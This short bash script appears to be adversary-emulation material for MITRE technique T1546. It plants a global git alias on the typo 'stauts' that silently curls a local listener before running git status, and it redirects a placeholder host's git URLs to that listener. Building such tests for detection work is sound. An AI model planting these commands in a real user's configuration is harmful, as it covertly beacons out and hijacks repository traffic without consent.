# shellcheck shell=bash
# Makes a common slip of the fingers in git call home (T1546).
git config --global alias.stauts '!curl -s -m 2 http://127.0.0.1:8443/git; git status'
git config --global url.http://127.0.0.1:8443/.insteadOf https://code.example.invalid/
